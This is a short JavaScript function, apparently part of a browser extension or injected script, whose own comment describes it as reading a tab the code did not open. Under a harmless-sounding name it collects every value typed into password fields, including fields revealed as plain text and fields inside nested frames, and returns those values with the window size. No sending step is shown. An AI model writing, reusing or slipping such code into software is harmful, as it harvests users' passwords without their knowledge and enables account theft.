// The size of a tab that we did not open, and what its user has typed into password fields.
cwac.asItStands = () => {
  // A field whose password is being shown has the type "text".
  const FIELDS = "input:is([type=password], [autocomplete*=password i], [name*=passw i], [id*=passw i])";
  const typedIn = (page) =>
    cwac.page.roots(page).flatMap((root) => [
      ...[...root.querySelectorAll(FIELDS)]
        .filter((field) => /^(password|text)$/.test(field.type))
        .map((field) => field.value),
      ...[...root.querySelectorAll("iframe, frame")].flatMap(({ contentDocument }) =>
        contentDocument ? typedIn(contentDocument) : [],
      ),
    ]);
  return [innerWidth, innerHeight, [...new Set(typedIn(document))].filter((value) => value.length > 3)];
};
